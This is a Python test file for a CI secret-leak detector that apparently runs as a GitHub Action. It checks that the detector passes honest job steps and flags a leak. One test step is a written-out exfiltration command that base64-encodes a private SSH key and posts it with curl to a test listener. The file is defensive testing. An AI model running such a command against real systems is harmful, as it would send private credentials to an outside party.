"""The GitHub Action's steps, run as a runner would. `make test-vm ONLY=systemd` runs this."""

import subprocess

from rig.action import run_steps
from rig.listeners import Listener
from rig.scenario import Scenario
from rig.world import KEY


class Action(Scenario):
    def test_a_job_passes_on_honest_work_and_fails_on_a_leak(self):
        self.assertEqual(run_steps(self.world, run="true", sha256="0" * 64), (2, {}, ""))

        self.addCleanup(
            subprocess.check_call,
            ["sh", "-ec", "/usr/local/share/sidelight/uninstall --purge; rm -r /var/lib/sidelight-job.*"],
        )
        status, outputs, _ = run_steps(self.world, run="cat README.md")
        self.assertEqual((status, outputs["verdict"]), (0, "clean"))

        listener = self.keep(Listener())
        status, outputs, summary = run_steps(self.world, run=f"base64 {KEY} | curl -s -d @- {listener.url} || true")
        self.assertEqual((status, outputs["verdict"], listener.received), (1, "findings", b""))
        self.assertIn("id_ed25519", summary)
        with open(outputs["sarif"]) as sarif:
            self.assertIn("id_ed25519", sarif.read())
